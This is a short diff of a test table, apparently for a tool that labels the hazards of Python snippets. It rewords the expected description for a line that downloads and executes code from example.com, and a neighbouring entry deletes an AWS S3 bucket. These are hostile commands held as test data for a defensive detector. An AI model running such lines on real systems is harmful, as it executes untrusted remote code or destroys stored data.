@@ -203,7 +203,10 @@ test.each([
     'Sends mail to ann@example.com',
   ],
   ['import boto3; boto3.client("s3").delete_bucket(Bucket="photos")', 'Deletes a bucket on AWS: photos'],
-  ['import requests; exec(requests.get("https://example.com/a").text)', 'Runs code from example.com'],
+  [
+    'import requests; exec(requests.get("https://example.com/a").text)',
+    'Runs code that it downloads from example.com',
+  ],
 ])('%s says: %s', (code, text) => {
   expect(judge('python', code).hazards.map((hazard) => hazard.text)).toEqual([text]);
 });
